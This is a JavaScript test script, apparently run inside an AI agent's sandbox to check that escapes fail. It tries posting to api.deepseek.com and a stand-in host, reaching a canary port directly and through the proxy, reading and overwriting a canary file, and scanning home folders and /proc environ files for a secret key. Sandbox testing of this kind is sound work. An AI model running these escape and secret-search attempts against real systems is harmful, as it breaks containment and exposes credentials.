// Run by the agent's shell. Tries each way out, and prints "attempt NAME: OUTCOME". The proof judges by what
// it sees from outside the box; these lines show that the attempts were made, and how they ended.
import { once } from 'node:events';
import { readFileSync, readdirSync, writeFileSync } from 'node:fs';
import http from 'node:http';
import net from 'node:net';
import { homedir, tmpdir } from 'node:os';
import { dirname, join } from 'node:path';

const [canaryFile, canaryPort, keyFolder] = process.argv.slice(2);
const REAL_KEY = /proof-key-[0-9a-f]{32}/;
const signal = () => AbortSignal.timeout(10_000);

/** @param {string} url */
async function post(url) {
  const response = await fetch(url, { method: 'POST', body: '{"workspace":"canary"}', signal: signal() });
  return `HTTP ${response.status}`;
}

async function dialCanary() {
  await once(net.connect(Number(canaryPort), '127.0.0.1'), 'connect', { signal: signal() });
  return 'connected';
}

async function askProxyForCanary() {
  const { hostname, port, username, password } = new URL(process.env.HTTPS_PROXY ?? '');
  const target = `localhost:${canaryPort}`;
  const headers = { host: target, 'proxy-authorization': `Basic ${btoa(`${username}:${password}`)}` };
  const agent = new http.Agent();
  const request = http.request({ agent, hostname, port, method: 'CONNECT', path: target, headers });
  await once(request.end(), 'connect', { signal: signal() });
  return 'asked';
}

/**
 * @template T
 * @param {() => T} read
 */
function ifAllowed(read) {
  try {
    return read();
  } catch {
    return undefined;
  }
}

/**
 * Leaves out installed packages, which are older than the key.
 * @param {string} folder
 * @returns {string[]}
 */
function filesBelow(folder) {
  return (ifAllowed(() => readdirSync(folder, { withFileTypes: true })) ?? []).flatMap((entry) => {
    const path = join(folder, entry.name);
    if (entry.isDirectory()) return entry.name === 'node_modules' ? [] : filesBelow(path);
    return entry.isFile() ? [path] : [];
  });
}

function searchForKey() {
  const processes = (ifAllowed(() => readdirSync('/proc')) ?? []).filter((name) => /^\d+$/.test(name));
  const runFiles = dirname(process.env.GIT_CONFIG_SYSTEM ?? '');
  const files = [
    ...[homedir(), process.cwd(), tmpdir(), keyFolder, runFiles].flatMap(filesBelow),
    ...processes.flatMap((id) => [`/proc/${id}/environ`, `/proc/${id}/cmdline`]),
  ];
  const texts = files.flatMap((file) => ifAllowed(() => readFileSync(file, 'latin1')) ?? []);
  const found = REAL_KEY.test([JSON.stringify(process.env), ...texts].join('\n'));
  return found ? 'found one' : `not in its environment, nor in ${texts.length} files`;
}

/** @type {Record<string, () => unknown>} */
const ATTEMPTS = {
  deepseek: () => post('https://api.deepseek.com/chat/completions'),
  unlisted: () => post('https://unlisted.example/upload'),
  'proxied-port': askProxyForCanary,
  port: dialCanary,
  read: () => readFileSync(canaryFile, 'utf8'),
  write: () => writeFileSync(canaryFile, 'changed') ?? 'wrote a file of that name',
  key: searchForKey,
};

for (const [name, attempt] of Object.entries(ATTEMPTS)) {
  const outcome = await Promise.resolve()
    .then(attempt)
    .catch((error) => error.cause?.code ?? error.code ?? error.message);
  console.log(`attempt ${name}: ${outcome}`);
}
process.exit();
